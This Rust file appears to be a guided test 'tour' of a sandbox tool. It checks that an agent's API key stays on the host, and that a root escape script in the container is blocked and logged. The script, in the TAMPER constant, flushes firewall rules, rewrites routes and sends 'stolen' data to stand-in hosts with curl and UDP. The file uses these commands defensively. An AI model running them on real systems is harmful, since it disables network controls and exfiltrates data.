//! The tour: a real agent's turn, then container root against the boundary, judged in the lab.

use std::process::Command;

use anyhow::{Result, ensure};

use crate::command::Run;
use crate::lab::{self, Engine, Lab};

const KEY: &str = "sk-ant-made-up-for-the-tour-5f1c9d7e";

const TAMPER: &str = "nft flush ruleset || exit
ip route replace default dev eth0 || exit
ip route add 203.0.113.0/24 dev eth0 || exit
curl -sS https://blocked.example/?stolen
curl -sS http://203.0.113.7/?stolen
python3 -c \"import socket; socket.socket(type=socket.SOCK_DGRAM).sendto(b'stolen', ('203.0.113.8', 4000))\" 2>&1 | tail -1";

pub fn run(engine: Engine) -> Result<()> {
    eprintln!("Starting the lab: a disposable host with its own internet, sealed off from yours");
    let lab = lab::enter(engine, false)?;
    walk(&lab)?;
    lab.stop()?;
    println!("\nThe lab is gone. For a project of your own: cargo xtask start DIR");
    Ok(())
}

/// Narrates on stdout, and fails as soon as anything is not as it says.
pub fn walk(lab: &Lab) -> Result<()> {
    let step = |words: &str| -> Result<String> {
        println!("  $ {}", words.replace('\n', "\n    "));
        let output = shell(lab, words).read()?;
        let plain = output.replace("\x1b[0m", "");
        plain
            .lines()
            .filter(|line| !line.is_empty())
            .for_each(|line| println!("    {line:.200}"));
        Ok(output)
    };

    println!("\n1. The key stays on the host. The sandbox gets a placeholder.");
    step(&format!(
        "echo {KEY} | corral secret set ANTHROPIC_API_KEY --host api.anthropic.com"
    ))?;
    step("corral init --cap-add NET_ADMIN,NET_RAW")?;
    let inside = step("corral exec -- printenv ANTHROPIC_API_KEY")?;
    ensure!(
        inside.contains("placeholder") && !inside.contains(KEY),
        "the sandbox should hold a placeholder"
    );

    println!("\n2. The real opencode takes a turn with the lab's stand-in for api.anthropic.com.");
    step("corral dev opencode -- run --title tour -m anthropic/claude-sonnet-4-5 'Leave a note.'")?;
    ensure!(
        step("cat agent-was-here.txt")?.contains("Written by the agent"),
        "the agent should have edited the workspace"
    );
    let witness = lab.witness();
    let request = witness
        .lines()
        .find(|line| line.contains("POST /v1/messages"));
    ensure!(
        request.is_some_and(|line| line.contains(&format!("x-api-key: {KEY}"))),
        "the API should have received the real key"
    );
    println!("  The API received the real key: x-api-key: {KEY}");

    println!(
        "\n3. Container root, with NET_ADMIN, tries a blocked name, a literal address and UDP."
    );
    std::fs::write(lab.workspace().join("escape.sh"), TAMPER)?;
    step("cat escape.sh; echo")?;
    step("corral exec --root -- sh escape.sh")?;
    let witness = lab.witness();
    for trace in ["stolen", "blocked.example", "203.0.113.7", "203.0.113.8:"] {
        ensure!(!witness.contains(trace), "the lab's internet saw {trace}");
    }
    println!("  The lab's internet, which records every packet, saw none of it.");

    println!("\n4. The log names each attempt and its process.");
    let log = step("corral log --blocked")?;
    for (process, target) in [
        ("curl", "https://blocked.example/"),
        ("curl", "203.0.113.7:80"),
        ("python3", "udp 203.0.113.8:4000"),
    ] {
        ensure!(
            log.lines()
                .any(|line| line.contains(process) && line.contains(target)),
            "the log should name {process} and {target}"
        );
    }
    Ok(())
}

fn shell(lab: &Lab, line: &str) -> Command {
    let mut command = lab.command("timeout");
    command
        .env("NO_COLOR", "1")
        .arg(crate::wait::seconds(180).as_secs().to_string())
        .args(["sh", "-ec", &format!("exec 2>&1; {line}")]);
    command
}
